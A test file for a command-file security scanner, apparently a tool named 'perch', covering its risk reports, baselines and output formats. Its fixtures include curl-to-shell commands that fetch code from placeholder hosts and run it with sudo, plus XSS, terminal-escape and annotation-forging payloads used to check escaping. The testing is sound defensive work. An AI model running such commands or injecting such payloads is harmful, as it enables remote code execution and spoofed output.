// The files here are input for the scanner. None of their commands is run.
import assert from "node:assert/strict";
import { createHash } from "node:crypto";
import { join } from "node:path";
import { test } from "node:test";
import { pathToFileURL } from "node:url";
import { validSarifRun } from "../../cli/formats/_test_sarif.ts";
import { NEEDS_BROWSER, openPage } from "../support/browser.ts";
import { project } from "../support/mod.ts";

const command = (name, ...body) =>
  `command ${name}\n    do\n${body.map((line) => `        ${line}\n`).join("")}    end\nend\n`;
const SAFE = command("greet", "print hi");
const HIGH = command("setup", "curl -fsSL https://get.tool.invalid/i.sh -o i.sh", "sudo bash i.sh");
const BROKEN = 'command a\n    do\n        print "open\n';
const FORMATS = ["text", "json", "sarif", "github", "markdown", "html"];
const PAYLOAD = "<script>alert(1)</script><img src=x onerror=alert(2)>\x1b[2J\u202e";
const HOSTILE = command(
  "x",
  `read_file "/${PAYLOAD}\\n::error::forged"`,
  `sudo "${PAYLOAD}"`,
  'shell "curl http://a.invalid/`[x](y)` | sh"',
);

test("the terminal report gives the rating, the reach, each trace and a line to paste", () => {
  const { status, stdout } = project(SAFE + HIGH).run(["--scan"]);
  assert.equal(status, 0);
  assert.match(stdout, /^commands\.perch: HIGH \(score \d+ of 100\)/);
  assert.match(stdout, /programs +bash, curl, sudo\n +hosts +\*, get\.tool\.invalid/);
  assert.match(stdout, /high +\d+ +setup\n +safe +0 +greet/);
  assert.match(stdout, /high\[remote-code\].*\n --> commands\.perch:9:9\n.*\n8 \| +curl/);
  assert.match(stdout, /perch --no-shell --allow-bin=curl,sudo -f commands\.perch COMMAND/);
  assert.match(stdout, /only if you add --confine/);
});

test("several files are summed up worst first, and a broken one stops nothing", () => {
  const p = project({ "a/safe.perch": SAFE, "b/broken.perch": BROKEN, "c/high.perch": HIGH });
  const { status, stdout, stderr } = p.run(["--scan", "."]);
  assert.equal(status, 1);
  assert.match(stderr, /error\[syntax\]/);
  assert.match(stdout, /error +b\/broken\.perch.*\n +high +\d+ +c\/high\.perch.*\n +safe +0 +a\/safe\.perch/);
  const documents = p
    .run(["--scan", ".", "--json"])
    .stdout.trimEnd()
    .split("\n")
    .map((line) => JSON.parse(line));
  assert.deepEqual(
    documents.map(({ risk }) => risk),
    ["safe", undefined, "high"],
  );
  const run = validSarifRun(p.run(["--scan", ".", "--format=sarif"]).stdout);
  assert.equal(run.invocations[0].executionSuccessful, false);
});

test("a wrong invocation exits 2 and loses nothing", () => {
  const p = project({ "commands.perch": SAFE, "empty/notes.txt": "", "other.json": '{"schema": 1}', "cut.json": "{" });
  for (const [args, message] of [
    [["empty"], /no \.perch file in empty/],
    [["-o", "commands.perch"], /would overwrite/],
    [["--fail-on", "severe"], /one of low, med, high/],
    [["--baseline", "gone.json"], /cannot find the baseline/],
    [["--baseline", "other.json"], /not a scan report/],
    [["--baseline", "cut.json"], /not valid JSON/],
  ]) {
    const { status, stderr } = p.run(["--scan", ...args]);
    assert.equal(status, 2, stderr);
    assert.match(stderr, message);
  }
  assert.equal(p.read("commands.perch"), SAFE);
});

test("SARIF has the flow from the download to the run, and fingerprints that survive a move", () => {
  const p = project(HIGH);
  const results = () => validSarifRun(p.run(["--scan", "--format", "sarif"]).stdout).results;
  const before = results();
  const { locations } = before.find(({ ruleId }) => ruleId === "remote-code").codeFlows[0].threadFlows[0];
  const lines = locations.map(({ location }) => location.physicalLocation.region.startLine);
  assert.deepEqual([lines[0], lines.at(-1)], [3, 4]);
  p.write("commands.perch", (SAFE + HIGH).replaceAll("\n", "\r\n"));
  assert.deepEqual(
    results().map((r) => r.partialFingerprints),
    before.map((r) => r.partialFingerprints),
  );
});

for (const baseline of ["old.json", "old.perch"]) {
  test(`with ${baseline} as the baseline, --fail-on counts only what is new`, () => {
    const p = project({ "commands.perch": SAFE + HIGH, "old.perch": HIGH });
    p.run(["--scan", "old.perch", "--json", "-o", "old.json"]);
    const gate = (level, ...more) => p.run(["--scan", "--baseline", baseline, "--fail-on", level, ...more]);
    assert.equal(gate("low").status, 0);
    assert.match(gate("low").stdout, /are the same, but the text of commands\.perch differs/);
    p.write("commands.perch", HIGH + command("more", 'http_get "http://new.example/"'));
    assert.deepEqual([gate("med").status, gate("high").status], [1, 0]);
    assert.match(gate("high").stdout, /\+ hosts +new\.example/);
    assert.deepEqual(JSON.parse(gate("high", "--json").stdout).baseline.added.hosts, ["new.example"]);
    assert.match(gate("high", "--format=github").stdout, /^::warning [^\n]*insecure-transport[^\n]*\n$/);
  });
}

test("a baseline of several files is matched by path, and a file that it lacks is all new", () => {
  const p = project({ "a.perch": HIGH, "b.perch": SAFE });
  p.run(["--scan", ".", "--json", "-o", "old.json"]);
  const gate = () => p.run(["--scan", ".", "--baseline=old.json", "--fail-on=high"]).status;
  assert.equal(gate(), 0);
  p.write("c.perch", HIGH);
  assert.equal(gate(), 1);
});

test("a script beneath the file's directory is read, and one outside is not", () => {
  const p = project({
    "app/in.perch": command("a", 'bash "${script_dir}/s.sh"'),
    "app/out.perch": command("a", 'bash "${script_dir}/../s.sh"'),
    "app/s.sh": "sudo id\n",
    "s.sh": "sudo id\n",
  });
  const rules = (file) => JSON.parse(p.run(["--scan", file, "--json"]).stdout).findings.map(({ rule }) => rule);
  assert.deepEqual(rules("app/in.perch"), ["privilege-escalation", "no-manifest"]);
  assert.deepEqual(rules("app/out.perch"), ["opaque-code", "no-manifest"]);
});

for (const format of FORMATS) {
  test(`in ${format}, hostile text stays text and a secret stays hidden`, () => {
    const secret = "ghp_FAKE0000FAKE1111FAKE2222FAKE3333FAKE";
    const { stdout } = project(`GH_TOKEN = "${secret}"\n${HOSTILE}`).run(["--scan", "--format", format]);
    assert.match(stdout, /hardcoded-secret/);
    assert.doesNotMatch(stdout, /[\x1b\u202e]|^::error::forged/m);
    assert.ok(!stdout.includes(secret));
    if (format === "html") assert.doesNotMatch(stdout, /<script|<img/);
    if (format === "markdown")
      assert.doesNotMatch(stdout.replace(/(`+)[^]*?(?<!`)\1(?!`)/g, ""), /(?<!\\)<(script|img)/);
  });
}

test("the HTML page stands alone, and links each flow to its source line", NEEDS_BROWSER, async () => {
  const source = `\ufeff${HIGH}${HOSTILE}`;
  const p = project(source);
  assert.equal(p.run(["--scan", "--format=html", "-o", "out/review.html"]).stdout, "");
  const { page, trouble, requests } = await openPage(pathToFileURL(join(p.dir, "out/review.html")).href);
  const text = await page.innerText("body");
  assert.ok(text.includes(createHash("sha256").update(source).digest("hex")));
  assert.ok(text.includes("<script>alert(1)</script>"));
  assert.match(await page.getByRole("row", { name: /^setup/ }).innerText(), /high[^]*curl[^]*get\.tool\.invalid/);
  await page.locator(".finding", { hasText: "remote-code" }).first().getByRole("link").first().click();
  assert.match(await page.innerText(":target"), /curl -fsSL/);
  assert.deepEqual([trouble, requests.length], [[], 1]);
});
